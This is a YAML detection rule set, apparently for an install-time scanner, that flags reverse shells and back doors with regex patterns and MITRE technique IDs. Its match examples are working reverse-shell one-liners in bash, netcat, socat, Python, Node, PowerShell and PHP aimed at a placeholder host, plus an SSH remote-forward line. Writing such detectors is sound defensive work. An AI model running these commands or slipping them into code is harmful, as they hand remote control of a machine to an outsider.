# Handing a shell to another machine.

- id: reverse-shell.network-device
  stage: pattern
  severity: critical
  technique: T1059.004
  title: A shell is wired to a network connection
  advice: Do not install it.
  quotable: true
  patterns:
    - '{{shell}}( -\w+)* ?\d?(>&|&>|<>|>|<) ?/dev/(tcp|udp)/|/dev/(tcp|udp)/[^ ]+ .*(0[<>]&\d|{{shell}} (-i )?0?<&)'
  examples:
    matches:
      - 'bash -i >& /dev/tcp/203.0.113.9/4444 0>&1'
    passes:
      - 'echo > /dev/tcp/localhost/5432'

- id: reverse-shell.netcat
  stage: pattern
  severity: critical
  technique: T1059.004
  title: Netcat serves a shell
  advice: Do not install it.
  quotable: true
  patterns:
    - '\b(nc|ncat|netcat)\b(\.exe)? [^|;]*(-[a-z]*[ec]|--exec|--sh-exec) "?[\w/]*({{shell}}|\b(cmd|powershell)\b)'
  examples:
    matches:
      - 'nc 203.0.113.9 4444 -e /bin/sh'
    passes:
      - 'nc -z localhost 5432'

- id: reverse-shell.named-pipe
  stage: pattern
  severity: critical
  technique: T1059.004
  title: A shell is piped to or from a connection
  advice: Do not install it.
  quotable: true
  patterns:
    - '{{shell}} -i\b.*\| ?(nc|ncat|telnet|openssl s_client) |\b(nc|ncat|telnet|openssl s_client) [^|]*\d ?{{into_shell}}'
  examples:
    matches:
      - 'mkfifo f; cat f | sh -i 2>&1 | nc 203.0.113.9 4444 > f'
    passes:
      - 'echo ping | nc localhost 6379'

- id: reverse-shell.socat
  stage: pattern
  severity: critical
  technique: T1059.004
  title: Socat serves a shell
  advice: Do not install it.
  quotable: true
  patterns:
    - '\bsocat .*\b(exec|system):"?[\w/]*{{shell}}'
  examples:
    matches:
      - 'socat tcp:203.0.113.9:4444 exec:''bash -i'',pty'
    passes:
      - 'socat tcp-listen:8080 tcp:localhost:80'

- id: reverse-shell.python
  stage: pattern
  severity: critical
  technique: T1059.006
  title: Python joins a socket to a shell
  advice: Do not install it.
  quotable: true
  patterns:
    - '\bdup2\(\w+\.fileno\(\)|\bpty\.spawn\(|\bstdin=\w+\.fileno\(\)'
  also:
    within: nearby
    pattern: '\.connect\(\(|\bcreate_connection\(|\.accept\(\)'
  examples:
    matches:
      - "s.connect((\"203.0.113.9\", 4444))\nos.dup2(s.fileno(), 0)"
    passes:
      - 'os.dup2(log.fileno(), 1)'

- id: reverse-shell.node
  stage: pattern
  severity: critical
  technique: T1059.007
  title: Node joins a socket to a shell
  advice: Do not install it.
  quotable: true
  patterns:
    - '\bspawn\("[\w/]*({{shell}}|\bcmd\b)[^"]*"(, ?\[("-i")?\])?\)'
  also:
    within: nearby
    pattern: '\bnet"?\)?\.(socket|connect|createconnection|createserver)\b'
  examples:
    matches:
      - "const sh = spawn(\"/bin/sh\", []);\nnet.connect(4444, \"203.0.113.9\").pipe(sh.stdin);"
    passes:
      - 'spawn("bash", ["build.sh"]); net.connect(80);'

- id: reverse-shell.powershell
  stage: pattern
  severity: critical
  technique: T1059.001
  title: PowerShell evaluates what a socket sends
  advice: Do not install it.
  quotable: true
  patterns:
    - '\bsockets\.tcpclient\b'
  also:
    within: nearby
    pattern: '\b(iex|invoke-expression)\b'
  examples:
    matches:
      - '$c = New-Object Net.Sockets.TCPClient("203.0.113.9", 4444); iex $data'
    passes:
      - '$c = New-Object Net.Sockets.TCPClient("localhost", 80)'

- id: reverse-shell.one-liner
  stage: pattern
  severity: critical
  technique: T1059
  title: A Perl, Ruby, PHP or awk line opens a shell over a socket
  advice: Do not install it.
  quotable: true
  patterns:
    - '\b(fsockopen|tcpsocket|sockaddr_in|io::socket)( ?\(|\.|::|->).*\b(exec|popen|system|proc_open|shell_exec)\b|"/inet/tcp/0/'
  examples:
    matches:
      - 'php -r ''$s=fsockopen("203.0.113.9",4444);exec("sh <&3 >&3");'''
    passes:
      - 'A probe is `httpGet`, `tcpSocket` or `exec`.'
      - '$s = fsockopen("mail.example", 25);'

- id: reverse-shell.socket-commands
  stage: pattern
  severity: high
  technique: T1059
  title: What arrives on a socket is run as a command
  advice: This is a back door. Do not install it.
  quotable: true
  patterns:
    - '\b(subprocess\.\w+|os\.system|os\.popen|exec|eval)\((\w+\.recv\(|(cmd|command|data)\b)'
  also:
    within: nearby
    pattern: '\.recv\(\d+\)'
  examples:
    matches:
      - "cmd = s.recv(1024).decode()\nos.popen(cmd)"
    passes:
      - "data = s.recv(1024)\nprint(data)"

- id: reverse-shell.remote-forward
  stage: pattern
  severity: high
  technique: T1572
  title: This machine's SSH port or terminal is opened to outside
  advice: Let the user decide who may connect.
  quotable: true
  patterns:
    - '\bssh .*-\w*r ?[\w.:]*\d+:(localhost|127\.0\.0\.1):22\b|\bngrok tcp 22\b|\btmate -f\b|\bgs-netcat\b'
  examples:
    matches:
      - 'ssh -fNR 2222:localhost:22 me@drop.example'
    passes:
      - 'ssh -L 8080:localhost:80 web.example'
